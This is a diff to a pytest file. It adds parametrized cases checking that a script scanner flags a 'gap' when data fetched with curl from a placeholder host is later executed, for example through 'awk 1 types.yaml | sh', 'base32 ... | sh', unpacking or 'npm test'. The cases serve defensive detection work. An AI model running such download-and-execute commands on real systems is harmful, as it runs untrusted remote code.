@@ -197,3 +197,19 @@ def test_so_is_its_copy_of_its_own_file(tmp_path, source, expected):
     write(tmp_path, {"new.sh": "$TOOL\n"})
     assert found(scan("sh build.sh && ./tool", tmp_path)) == expected
     assert found(scan(f"{script}./tool", tmp_path)) == {"gap"}
+
+
+@pytest.mark.parametrize(
+    ("script", "is_gap"),
+    [
+        ("curl a.example.com > types.yaml; go install x; bin/x", False),
+        ("curl a.example.com > tools; unpack tools; bin/x", True),
+        ("curl a.example.com > types.yaml; tar xf types.yaml; bin/x", True),
+        ("curl a.example.com > types.yaml; awk 1 types.yaml | sh", True),
+        ("curl a.example.com > types.json; base32 types.json | sh", True),
+        ("curl a.example.com > Taskfile.yml; task", True),
+        ("curl a.example.com > package.json; npm test", True),
+    ],
+)
+def test_downloaded_data_brings_no_program_unless_it_is_run(tmp_path, script, is_gap):
+    assert ("gap" in found(scan("sh run.sh", commit(tmp_path, {"run.sh": script})))) == is_gap
